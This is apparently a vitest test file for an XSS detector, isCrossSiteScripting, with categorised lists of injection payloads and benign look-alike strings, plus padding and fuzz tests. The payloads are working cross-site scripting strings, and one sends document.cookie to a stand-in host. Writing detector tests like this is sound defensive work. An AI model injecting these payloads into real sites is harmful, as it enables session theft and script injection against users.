import fc from 'fast-check';
import { describe, expect, it } from 'vitest';
import { isCrossSiteScripting } from '../../src/injection/xss.js';

const INJECTIONS: Record<string, string[]> = {
  elements: [
    '<script>alert(1)</script>',
    '<ScRiPt/src=//a.test>',
    '<script',
    '</script>',
    '<x:script>',
    '<iframe>',
    '<object data=a.swf>',
    '<base href=//a.test>',
    '<meta http-equiv=refresh content=0>',
    '<style>@import"a"',
  ],
  handlers: [
    '<img src=x onerror=alert(1)>',
    '<svg/onload=alert`1`>',
    '<x\nonfocus\n=\ngo>',
    '<a b="c"onclick="d">',
    '<img alt=">" onerror=go()',
    '<video onended=go()>',
    '<body ononline=go()>',
  ],
  breakouts: [
    '" onmouseover="alert(1)',
    "' autofocus onfocus='alert(1)",
    'x onclick=alert(1)',
    '"onfocus=location=name ',
    '"><b>',
    "x'/></a>",
    '" href="javascript:go()',
    '" onclick="go&lpar;)',
    '" style="a:expression(go())',
    '" srcdoc="&lt;b>',
  ],
  backticks: ['`onmouseover=alert(1) ', 'x`><b>', '`;alert(1)//', '`-go(1)-`', 'a`+alert`1`+`'],
  templates: [`\${alert(1)}`, `a\${b}\${[{a:1},eval(name)]}`, `\${location=name}`],
  'strings of a script': [
    "';alert(1)//",
    '";alert(1);"',
    "'-alert(1)-'",
    '"*confirm`1`*"',
    "'+go(document.cookie)+'",
    "\\';alert(1)//",
    "a\\'b';go()//",
    "');go();('",
    '"}]};go();/*',
    "x';alert(1);var a='",
    "' in alert(1) in '",
    "'-top['al'+'ert'](1)-'",
    "';(alert)(1)<!--",
    "';[1].map(alert)//",
    "';alert (1)//",
    "';\\u0061lert(1)//",
    "';location='//a.test'//",
    "';throw onerror=alert,1//",
    "';a+=/'/g;if(a)go()//",
    "';try{go()}catch(e){}//",
    "'/**/;/**/go()//",
    "'\nalert(1)//",
    "a ';alert(1)//",
    '";new Image().src="//a.test/"+document.cookie;//',
    '&apos;-alert(1)-&apos;',
    '&#39;);go()//',
  ],
  URLs: [
    'javascript:alert(1)',
    ' \x01JaVa\tScript:go()',
    '&#106avascript&colon;go()',
    'javascript:go%281%29',
    'javascript://a b%0Ago()',
    'javascript:new Function(name)()',
    'data:text/html;base64,PGI+',
    '<a href="&#x6a;avascript:name">',
    '<a href=javascript:1<a;go()>',
  ],
  'markup inside markup': [
    '<!--><img src=x onerror=go()>-->',
    '<noscript><p title="</noscript><img src=x onerror=go()>">',
    '<!--<a/b=--><object data=a.swf>',
    '<a x=<b/y=" onclick=go() ',
  ],
};

const ORDINARY: Record<string, string[]> = {
  prose: [
    '',
    "O'Brien",
    'I <3 you',
    'a < b and c > d',
    'a<b and online=true',
    'x<y, one=1',
    'what is onclick',
    'set onerror=continue',
    'JavaScript: The Good Parts (2008)',
    'javascript: closures',
    'data: 12 (raw)',
  ],
  quotes: [
    "the boys' (and girls') rooms",
    "the players' - print (colour) - edition",
    "it's f(x) = 2",
    `5'-6"(approx)`,
    '"Alert" (2008)',
    '"a", "b" (c)',
    '12" + frame(s)',
    "say 'hi', friend(s)",
    'call `.open(path)` or `f(x)`',
    '```js\nf(1)\n```',
    '["/wiki/Weir_(dam)/"]',
    '`/a` or `/a/`',
    '`.a` needs no `// b`',
    'weirs"](https://example.com/)',
    '{"a":"f(x)","b":["(",")"]}',
    "l'été (2020) // d'après",
    `Hello \${user.name()}`,
  ],
  'inert markup': [
    '<b>bold</b><br>',
    '<a href="https://example.com/" title="JavaScript: a guide"><i>a</i></a>',
    'List<Object>',
    'paste <link> here',
    'Ann <script@example.com>',
    '<img alt=""><br>',
    '<p style="color:rgb(0,0,0)">',
  ],
  formats: [
    '{"online":true,"a":"b=c"}',
    'https://example.com/?a=1&onclick=2',
    'data:image/png;base64,AAAA',
    'Mozilla/5.0 (compatible; Bot/2.1; +http://example.com/)',
    'javascript:void(0)',
    'a=1; onboarding=(done)',
  ],
};

describe('isCrossSiteScripting', () => {
  describe.each(Object.entries(INJECTIONS))('flags %s', (_, values) => {
    it.each(values)('%j', (value) => expect(isCrossSiteScripting(value)).toBe(true));
  });

  describe.each(Object.entries(ORDINARY))('passes %s', (_, values) => {
    it.each(values)('%j', (value) => expect(isCrossSiteScripting(value)).toBe(false));
  });

  it.each([
    ['', '<a', '<script>'],
    ['<img ', 'a=b ', 'onerror=go()>'],
    ['<img ', '<a/b=', 'c onerror=go()>'],
    ['"', ' ', 'onclick="go()'],
    ['" onclick="', ';', 'go()'],
    ["'", ';', 'go()//'],
    ["'", '+1', '+go()//'],
    ['', `\${a}`, `\${alert(1)}`],
    ['java', '\t', 'script:go()'],
    ['&#', '0', '106;avascript:go()'],
  ])('sees %j, padding of %j, %j', (head, padding, tail) => {
    expect(isCrossSiteScripting(head + padding.repeat(50_000) + tail)).toBe(true);
  });

  it('never throws', () => {
    const pieces = fc.constantFrom(
      ...`< </ <a > / = ' " \` \${ } ( /* // \\ &# &#x 99999999 ; % onload javascript:`.split(' '),
    );
    const values = fc.array(fc.oneof(pieces, fc.constant(' '), fc.fullUnicodeString()), { maxLength: 30 });
    fc.assert(
      fc.property(values, (parts) => typeof isCrossSiteScripting(parts.join('')) === 'boolean'),
      { seed: 1, numRuns: 2000 },
    );
  });
});
